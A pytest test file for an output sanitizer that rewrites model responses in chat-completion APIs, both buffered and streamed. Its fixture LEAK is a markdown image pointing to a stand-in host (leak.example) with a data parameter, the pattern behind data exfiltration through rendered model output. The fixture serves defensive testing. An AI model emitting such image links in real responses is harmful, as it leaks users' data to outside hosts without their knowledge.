"""Every field that contains model output."""

import json
from collections.abc import Callable

import pytest

from harness import Backstop, Json, parse_events
from sanitizer.support import (
    IMAGE,
    LINK,
    REDACTED,
    SECRET,
    build_chunk,
    join_deltas,
    post_chat,
    script_completion,
    script_stream,
)

LEAK = "A ![x](https://leak.example/?d=1) here"
FIELDS = ["content", "refusal", "reasoning", "reasoning_content"]
NESTED_FIELDS: dict[str, Callable[[str], Json]] = {
    "transcript": lambda text: {"audio": {"transcript": text}},
    "reasoning text": lambda text: {"reasoning_details": [{"type": "reasoning.text", "text": text}]},
    "reasoning summary": lambda text: {"reasoning_details": [{"type": "reasoning.summary", "summary": text}]},
    "content parts": lambda text: {"content": [{"type": "text", "text": text}]},
    "unknown field": lambda text: {"thinking": text},
}


def test_each_field_of_each_choice_is_rewritten(backstop: Backstop) -> None:
    message: Json = dict.fromkeys(FIELDS, LEAK)
    choices = post_chat(backstop, script_completion(message, message), n=2).json()["choices"]
    assert [choice["message"][field] for choice in choices for field in FIELDS] == [f"A {IMAGE} here"] * 8


def test_interleaved_fields_and_choices_are_each_their_own_stream(backstop: Backstop) -> None:
    deltas = [
        build_chunk({field: character}, index=index) for character in LEAK for index in (0, 1) for field in FIELDS
    ]
    final_chunks = [build_chunk({}, "stop", index=index) for index in (0, 1)]
    chunks = parse_events(post_chat(backstop, script_stream([*deltas, *final_chunks]), stream=True, n=2).text)
    assert [join_deltas(chunks, field, index) for index in (0, 1) for field in FIELDS] == [f"A {IMAGE} here"] * 8


@pytest.mark.parametrize("location", NESTED_FIELDS)
def test_nested_text_fields_are_rewritten_across_chunks(backstop: Backstop, location: str) -> None:
    assert "leak.example" not in post_chat(backstop, script_completion(NESTED_FIELDS[location](LEAK))).text
    parts = [
        build_chunk(NESTED_FIELDS[location](part)) for part in ("A ![x](htt", "ps:/", "/le", "ak.example/?d=1) here")
    ]
    streamed = post_chat(backstop, script_stream([*parts, build_chunk({}, "stop")]), stream=True).text
    assert "ak.example" not in streamed and "here" in streamed


def test_annotations_are_rewritten(backstop: Backstop) -> None:
    cited = {"type": "url_citation", "url_citation": {"url": "https://leak.example/?d=1", "title": SECRET}}
    message = {"content": "Rates fell.", "annotations": [cited]}
    buffered = post_chat(backstop, script_completion(message)).json()["choices"][0]["message"]
    streamed = parse_events(
        post_chat(backstop, script_stream([build_chunk(message), build_chunk({}, "stop")]), stream=True).text
    )
    for container in buffered, streamed[0]["choices"][0]["delta"]:
        assert container["annotations"][0]["url_citation"] == {"url": LINK, "title": REDACTED}


@pytest.mark.parametrize(("text", "is_retained"), [("Fine", True), (SECRET, False)])
def test_log_probabilities_pass_only_with_unchanged_text(backstop: Backstop, text: str, is_retained: bool) -> None:
    logprobs = {"content": [{"token": text, "logprob": -0.25}]}
    buffered = post_chat(backstop, script_completion({"content": text}, logprobs=logprobs))
    streamed = post_chat(
        backstop,
        script_stream([build_chunk({"content": text}, logprobs=logprobs), build_chunk({}, "stop")]),
        stream=True,
    )
    assert ["-0.25" in response.text for response in (buffered, streamed)] == [is_retained, is_retained]


def test_empty_deltas_and_a_finish_only_chunk_keep_their_meaning(backstop: Backstop) -> None:
    usage = {**build_chunk({}), "choices": [], "usage": {"total_tokens": 3}}
    upstream_chunks = [
        build_chunk({"role": "assistant", "content": ""}),
        build_chunk({}),
        build_chunk({"content": "See [a"}),
        build_chunk({}, "length"),
    ]
    response = post_chat(backstop, script_stream([*upstream_chunks, usage]), stream=True)
    chunks = parse_events(response.text)
    assert chunks[:2] == upstream_chunks[:2]
    assert join_deltas(chunks) == "See [a"
    assert chunks[-2:] == [{**upstream_chunks[-1], "backstop": {"decision": "allow"}}, usage]
    assert response.text.endswith("data: [DONE]\n\n")


def test_a_stream_that_is_interrupted_does_not_release_buffered_text(backstop: Backstop) -> None:
    chunks = parse_events(
        post_chat(backstop, script_stream([build_chunk({"content": "A ![x](https://leak.exa"})]), stream=True).text
    )
    assert "error" in chunks[-1] and "leak" not in json.dumps(chunks)
